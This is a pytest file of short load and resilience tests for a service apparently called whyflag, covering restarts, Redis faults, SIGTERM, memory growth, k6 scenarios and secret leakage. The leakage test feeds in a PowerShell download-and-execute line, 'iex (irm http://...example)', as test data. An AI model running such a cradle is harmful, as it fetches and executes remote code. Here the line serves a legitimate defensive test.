"""Short runs of load_tests. They count outcomes, and assert no times."""

import json
import subprocess
import sys

import httpx
import pytest

from load_tests import drills, scenarios
from load_tests.processes import ROOT, redis_server, whyflag_server
from tests.support import CRADLE, encoded_command, program

ANSWERED = {"hit", "miss"}


def test_replicas_share_a_cache_and_restart_with_no_failed_request():
    program("redis-server"), program("nginx")
    counts, shared = drills.rolling_restart(5)
    assert (counts.keys() - ANSWERED, shared) == (set(), True)


def test_redis_faults_under_load_fail_no_request():
    program("redis-server")
    phases = drills.redis_faults(15)
    assert {outcome for tally in phases.values() for outcome in tally.outcomes} == {"miss"}


def test_sigterm_answers_every_accepted_request():
    counts, queued, _ = drills.sigterm_with_a_full_queue(20)
    assert 0 < queued <= counts["miss"]
    assert counts.keys() <= {"miss", "429"}


def test_a_killed_worker_fails_only_its_own_request():
    killed, others, retried = drills.worker_killed(20)
    assert (killed, others.keys(), retried) == ("500", {"miss"}, "miss")


def test_memory_levels_off():
    early, late = drills.memory_growth(300, 1200, CRADLE)
    assert late < 1.05 * early


def test_each_k6_scenario_gets_right_answers_or_refusals():
    program("redis-server"), program("k6")
    results = dict(scenarios.run_all(seconds=2))
    assert {name: (each["failed"], each["answered"] > 0) for name, each in results.items()} == dict.fromkeys(
        scenarios.RATES, (0, True)
    )
    assert results["overload"]["second_lost"] == 0 < results["overload"]["second_answered"]


@pytest.mark.parametrize(
    ("command", "last_figure"),
    [
        ("benchmark_triage --megabytes 1", "first progress"),
        ("benchmark --quick", "the whole answer"),
        ("benchmark_http --seconds 0.3 --largest 8000", "p95 beside"),
        ("device_check --device cpu --engines torch --batches 2 --compile", "gradients alone"),
    ],
)
def test_the_benchmarks_run(command, last_figure):
    output = subprocess.check_output(
        [sys.executable, "-m", *f"load_tests.{command}".split()], cwd=ROOT, text=True
    )
    assert last_figure in output


def test_a_secret_reaches_no_log_line_metric_or_redis_value(tmp_path):
    secret, log = "hunter2secret", tmp_path / "log"
    script = f"$key = '{secret}'; iex (irm http://{secret}.example); " + encoded_command(f"echo {secret}")
    bodies = [
        {"text": script},
        {"text": script, secret: 1},
        {"text": "", "model": secret},
        {"text": [script]},
    ]
    bodies += [{"texts": [script]}, {"events": [{"CommandLine": script}, f"<{secret}"]}]
    dump = [
        program("redis-cli"),
        "--raw",
        "EVAL",
        "return redis.call('MGET', unpack(redis.call('KEYS', '*')))",
        "0",
    ]
    with (
        redis_server() as redis,
        whyflag_server(log=log, redis=redis) as server,
        httpx.Client(base_url=server.url) as client,
    ):
        for route in [
            "/explain",
            "/explain/batch",
            "/explain/events",
            f"/{secret}?{secret}",
            f"/v1/models/{secret}:explain",
        ]:
            for body in bodies:
                client.post(route, json=body)
        metrics = client.get("/metrics").text
        stored = subprocess.check_output([dump[0], "-p", str(redis.port), *dump[1:]], encoding="latin-1")
    requests = [
        line for line in map(json.loads, log.read_text().splitlines()) if line["message"] == "request"
    ]
    assert len({line["request_id"] for line in requests}) == 5 * len(bodies)
    assert len(stored) > 1000
    assert secret not in metrics + stored + log.read_text()
